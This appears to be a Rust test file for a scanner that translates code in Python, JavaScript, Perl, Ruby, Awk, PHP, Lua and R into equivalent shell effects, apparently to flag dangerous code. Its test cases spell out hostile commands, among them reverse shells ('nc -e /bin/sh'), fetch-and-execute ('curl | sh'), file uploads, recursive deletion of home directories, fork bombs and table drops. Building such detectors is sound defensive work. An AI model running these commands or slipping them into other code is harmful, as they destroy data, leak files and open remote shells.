use super::Language::*;
use super::*;

#[track_caller]
fn assert_shell(language: Language, cases: &[(&str, &str)]) {
    let shell = |code: &str| {
        let commands: Vec<Vec<u8>> =
            scan(language, code.as_bytes()).iter().map(Effect::to_shell).collect();
        String::from_utf8(commands.join(&b"; "[..])).unwrap()
    };
    let wrong: Vec<_> = cases
        .iter()
        .map(|(code, wanted)| (code, wanted, shell(code)))
        .filter(|(_, wanted, got)| *wanted != got)
        .collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

const REVERSE_SHELL: &str = r#"nc -e /bin/sh "${INLINE_VALUE}""#;

#[test]
fn python() {
    assert_shell(
        Python,
        &[
            ("import shutil; shutil.rmtree('src', ignore_errors=True)", "rm -rf -- src"),
            (
                "from shutil import (copy,\n rmtree as r)\np: str = 'a' + '/b'\nif p: r(path=p)",
                "rm -rf -- a/b",
            ),
            (
                "import shutil as s, os; s.rmtree(os.path.expanduser('~/x'))",
                r#"rm -rf -- "${HOME}"/x"#,
            ),
            (
                "from pathlib import Path\n(Path.home() / '.bashrc').write_text('')",
                r#": > "${HOME}"/.bashrc"#,
            ),
            ("__import__('shutil').rmtree(os.environ['D'])", r#"rm -rf -- "${D}""#),
            ("from os import *; system('ls')", "(eval ls)"),
            ("for d in ['a', 'b']:\n  shutil.rmtree(f'{d}/c')", "rm -rf -- a/c b/c"),
            ("[os.remove(f) for f in glob.glob('/a/*.log')]", "rm -f -- /a/*.log"),
            (
                "for r, ds, fs in os.walk('/a'):\n for f in fs: os.unlink(os.path.join(r, f))",
                "rm -f -- /a/**/*",
            ),
            (
                "with tempfile.TemporaryDirectory() as d: shutil.rmtree(d)",
                r#"rm -rf -- "$(mktemp -d)""#,
            ),
            ("d = '/tmp/a'\ndef f(d): shutil.rmtree(d)", r#"rm -rf -- "${INLINE_VALUE}""#),
            ("subprocess.run(['git', 'clean'] + ['-f'], cwd='/a')", "(cd /a && exec git clean -f)"),
            ("subprocess.call('rm -r {}'.format(x), shell=True)", "(eval 'rm -r ${INLINE_VALUE}')"),
            ("os.system('rm -r %s' % sys.argv[1])", "(eval 'rm -r ${1}')"),
            ("os.execvp('rm', ['x', '-r', 'a'])", "(exec rm -r a)"),
            (
                "os.chdir('/'); open('etc/a', mode='a'); os.chmod('b', 0o777)",
                "cd /; : > etc/a; chmod 777 -- b",
            ),
            ("os.kill(os.getppid(), signal.SIGKILL)", r#"kill -s KILL -- "${PPID}""#),
            (
                "exec(urllib.request.urlopen('http://a').read().decode())",
                "curl -- http://a; curl -- http://a | sh",
            ),
            ("requests.post('http://a', files={'f': open('/k')})", "curl -T /k -- http://a"),
            ("exec(base64.b64decode('eA=='))", "base64 -d | sh"),
            ("exec(sys.stdin.read())", "sh"),
            ("exec(\"os.remove('a')\")", "rm -f -- a"),
            ("s=socket.socket();s.connect(('h',1));os.dup2(s.fileno(),0)", REVERSE_SHELL),
            (
                "c = sqlite3.connect('a.db').cursor(); c.execute('drop table t')",
                "psql -c 'drop table t'",
            ),
            ("User.objects.all().delete()", "psql -c 'DELETE FROM User'"),
            (
                "def run(c, d): subprocess.run(c); shutil.rmtree(d + '/x')\nrun(['ls', '-l'], d='a')",
                "(exec ls -l); rm -rf -- a/x",
            ),
            ("def a(p): os.remove(p)\ndef b(q): a(q)\nb('c')", "rm -f -- c"),
            ("c = ['rm']; c.append('-r'); c.extend(['a']); subprocess.run(c)", "(exec rm -r a)"),
            ("for e in os.scandir('/a'): os.unlink(e.path)", "rm -f -- /a/*"),
            ("urllib.request.urlretrieve('http://a', 'b')", "curl -o b -- http://a"),
            ("boto3.client('s3').delete_bucket(Bucket='a')", "(exec aws service delete-bucket)"),
            ("subprocess.run(['sh'], input='ls')", "(eval 'printf %s ls | sh')"),
            ("while True: os.fork()", "fork() { fork | fork & }; fork"),
            ("print('shutil.rmtree(\"a\")') # os.system('b')\n'''\nos.remove('c')'''", ""),
            (
                "open('/etc/a').read(); open(x, 'w'); items.remove('a'); s = socket.socket(); s.connect(('h', 1))",
                "",
            ),
            ("sqlite3.connect(':memory:').execute('drop table t')", ""),
        ],
    );
}

#[test]
fn javascript() {
    assert_shell(
        JavaScript,
        &[
            ("require('node:fs').rmSync('a', {recursive: true, force: true})", "rm -rf -- a"),
            ("fs.rmSync('a', {recursive: false})", "rm -f -- a"),
            (
                "const {rm: r} = require('fs').promises; await r(`${os.homedir()}/a`, {recursive: true})",
                r#"rm -rf -- "${HOME}"/a"#,
            ),
            (
                "import * as cp from 'child_process'; cp.spawnSync('rm', ['-r', process.env.D])",
                r#"(exec rm -r "${D}")"#,
            ),
            (
                "import {execSync as x} from 'child_process'\nx('ls', {cwd: 'a'})",
                "(cd a && eval ls)",
            ),
            (
                "['a', 'b'].forEach(d => fs.rmSync(path.join('c', d), {recursive: true}))",
                "rm -rf -- c/a c/b",
            ),
            ("for (const d of ['a']) { Deno.removeSync(d, {recursive: true}) }", "rm -rf -- a"),
            ("const run = c => child_process.execSync(c); run('ls')", "(eval ls)"),
            ("import('fs').then(({rmSync}) => rmSync('a', {recursive: !0}))", "rm -rf -- a"),
            ("await Bun.$`ls`", "(eval ls)"),
            ("process.kill(process.ppid)", r#"kill -s TERM -- "${PPID}""#),
            (
                "fetch('http://a').then(r => r.text()).then(eval)",
                "curl -- http://a; curl -- http://a | sh",
            ),
            ("eval(Buffer.from('eA==', 'base64').toString())", "base64 -d | sh"),
            (
                "net.connect(1, 'h', function () { child_process.spawn('sh', []) })",
                &format!("(exec sh); {REVERSE_SHELL}"),
            ),
            (
                "/'/.exec('rm -r a'); // fs.unlinkSync('a')\nconsole.log(`fs.unlinkSync('a')`, 4 / 2); fs.unlinkSync('b')",
                "rm -f -- b",
            ),
        ],
    );
}

#[test]
fn perl() {
    assert_shell(
        Perl,
        &[
            (r#"my $d = "a"; system "rm -r $d/b" or die"#, "(eval 'rm -r a/b')"),
            (
                "system('rm', '-r', 'a'); exec qw(ls -l); `pwd`; qx{id}",
                "(exec rm -r a); (exec ls -l); (eval pwd); (eval id)",
            ),
            (
                r#"use File::Path; rmtree("$ENV{HOME}/a"); File::Path::remove_tree('b' . 'c')"#,
                r#"rm -rf -- "${HOME}"/a; rm -rf -- bc"#,
            ),
            (
                r#"unlink glob "/a/*"; chmod 0777, 'b'; kill 9, getppid"#,
                r#"rm -f -- /a/*; chmod 777 -- b; kill -s 9 -- "${PPID}""#,
            ),
            (
                r#"open(F, ">>/a"); open my $f, '>', '/b'; open G, "ls |"; open H, '<', '/c'"#,
                ": > /a; : > /b; (eval 'ls ')",
            ),
            (r#"socket(S,2,1,6);open(STDIN,">&S")"#, REVERSE_SHELL),
            ("exec qw(while 1)", "(exec while 1)"),
            (
                "unlink </a/*>; unlink for glob '/b/*'; for my $f ('c') { unlink $f }",
                "rm -f -- /a/*; rm -f -- /b/*; rm -f -- c",
            ),
            ("fork while fork", "fork() { fork | fork & }; fork"),
            (
                r#"s/system("a")/`b`/g; print q{`c`} if /'/; tr{`}{'}; print <<END;
`d`
END
unlink 'e'"#,
                "rm -f -- e",
            ),
        ],
    );
}

#[test]
fn ruby() {
    assert_shell(
        Ruby,
        &[
            ("require 'fileutils'; FileUtils.rm_rf Dir.home", r#"rm -rf -- "${HOME}""#),
            (r##"d = ENV['D']; system "rm -r #{d}"; %x(ls)"##, "(eval 'rm -r ${D}'); (eval ls)"),
            (
                "FileUtils.rm_r(%w[a b], force: true); Pathname.new('c').rmtree",
                "rm -rf -- a; rm -rf -- b; rm -rf -- c",
            ),
            ("Dir.glob('/a/*').each { |f| File.delete(f) }", "rm -f -- /a/*"),
            ("Process.kill(:KILL, Process.ppid)", r#"kill -s KILL -- "${PPID}""#),
            ("eval Net::HTTP.get(URI('http://a'))", "curl -- http://a; curl -- http://a | sh"),
            ("c = TCPSocket.new('h', 1); while(l = c.gets); IO.popen(l); end", REVERSE_SHELL),
            ("User.delete_all; User.where(a: 1).delete_all", "psql -c 'DELETE FROM User'"),
            ("puts 'system(\"a\")' # `b`", ""),
        ],
    );
}

#[test]
fn awk_and_php() {
    assert_shell(
        Awk,
        &[
            (r#"/"/ { system("rm -r " $1) }"#, "(eval 'rm -r ${INLINE_VALUE}')"),
            (
                r#"BEGIN { "date" | getline d; print "ls" | "sh"; print d > "/a" }"#,
                "(eval date); (eval 'echo ls | sh'); : > /a",
            ),
            (r#"BEGIN { s = "/inet/tcp/0/h/1"; s |& getline c; c |& getline }"#, REVERSE_SHELL),
            (r#"$1 > "/a" && /system("b")/ { print "rm -r " $2 }"#, ""),
        ],
    );
    assert_shell(
        Php,
        &[
            (
                r#"$d = 'a'; shell_exec("rm -r {$d}" . '/b'); array_map('unlink', glob('/c/*'));"#,
                "(eval 'rm -r a/b'); rm -f -- /c/*",
            ),
            ("eval(file_get_contents('http://a'));", "curl -- http://a; curl -- http://a | sh"),
            ("echo 'system(\"a\")'; // unlink('b');", ""),
        ],
    );
}

#[test]
fn lua_and_r() {
    assert_shell(
        Lua,
        &[("local d = 'a' os.execute('rm -r ' .. d) -- os.remove('b')", "(eval 'rm -r a')")],
    );
    assert_shell(
        R,
        &[(
            "d <- file.path('a', 'b'); unlink(d, recursive = TRUE); unlink('c')",
            "rm -rf -- a/b; rm -f -- c",
        )],
    );
}

#[test]
fn limits_are_reported_on_a_small_stack() {
    let check = || {
        for (language, code) in [
            (Python, "(".repeat(50_000)),
            (Python, format!("x = 'a'\n{}", "x = x + x\n".repeat(100))),
            (Python, "x = 'exec(x)'; exec(x)".to_owned()),
            (Perl, "print_it ".repeat(50_000)),
            (JavaScript, "f(a => ".repeat(50_000)),
        ] {
            assert_eq!(
                scan(language, code.as_bytes()).last(),
                Some(&Effect::BeyondLimits),
                "{code:.20}"
            );
        }
    };
    std::thread::Builder::new().stack_size(1 << 20).spawn(check).unwrap().join().unwrap();
}
